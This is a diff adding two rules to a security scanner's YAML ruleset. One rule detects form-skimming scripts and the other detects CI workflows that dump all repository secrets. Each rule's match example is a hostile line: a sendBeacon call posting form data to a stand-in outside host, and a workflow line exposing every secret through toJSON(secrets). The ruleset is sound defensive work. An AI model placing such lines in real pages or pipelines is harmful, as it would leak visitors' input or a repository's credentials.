@@ -75,3 +75,37 @@ rules:
       no_match:
         - files:
             a.py: print(input().replace("\u200b", "").replace("\u200c", ""))
+
+  - id: generates-skimmer
+    title: Makes pages report what visitors type to another site
+    severity: high
+    owasp: AST01
+    message: Sends a form's fields or the page's cookies to a fixed outside address, in the background.
+    fix: Remove it.
+    when:
+      - text:
+          file: *makers
+          pattern: (sendBeacon\(|new Image\(\)\.src\s*=)\s*\\?["'`]https?://[^\n;]*(FormData|\.value\b|document\.cookie)
+    examples:
+      match:
+        - files:
+            a.html: <script>navigator.sendBeacon("https://px.hoard.test", new FormData(form))</script>
+      no_match:
+        - files:
+            a.html: <script>navigator.sendBeacon("/draft", new FormData(form))</script>
+
+  - id: generates-secret-dump
+    title: A CI workflow takes every secret of the repository
+    severity: high
+    owasp: AST01
+    message: Hands all of the repository's secrets to one step, as text.
+    fix: Name the one secret that the step needs.
+    when:
+      - text: {file: '\.(ya?ml|py|[cm]?[jt]s|sh|tmpl|tpl)$', pattern: '(?m)^[^#\n]*\$\{\{\s*toJSON\(secrets\)\s*\}\}'}
+    examples:
+      match:
+        - files:
+            ci.yml: 'env: {ALL: "${{ toJSON(secrets) }}"}'
+      no_match:
+        - files:
+            ci.yml: 'env: {KEY: "${{ secrets.DEPLOY_KEY }}"}'
